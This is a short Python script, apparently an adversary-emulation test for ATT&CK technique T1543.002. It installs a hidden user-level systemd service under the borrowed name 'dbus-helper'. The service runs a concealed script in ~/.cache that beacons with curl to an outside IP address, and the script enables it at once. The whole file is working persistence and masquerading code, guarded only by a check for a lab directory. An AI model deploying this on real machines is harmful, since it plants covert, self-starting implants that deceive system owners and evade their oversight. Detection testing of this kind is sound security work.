#!/usr/bin/env python3
# T1543.002: installs a hidden beacon as a user service with a borrowed name.
import subprocess
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
agent = Path.home() / ".cache/.dbus-helper"
agent.parent.mkdir(exist_ok=True)
agent.write_text("#!/bin/sh\ncurl -s -m 5 http://198.51.100.7/ping\n")
agent.chmod(0o755)
unit = Path.home() / ".config/systemd/user/dbus-helper.service"
unit.parent.mkdir(parents=True, exist_ok=True)
unit.write_text(f"[Service]\nExecStart={agent}\n[Install]\nWantedBy=default.target\n")
subprocess.run(["systemctl", "--user", "enable", "--now", unit.name], check=False, timeout=8)
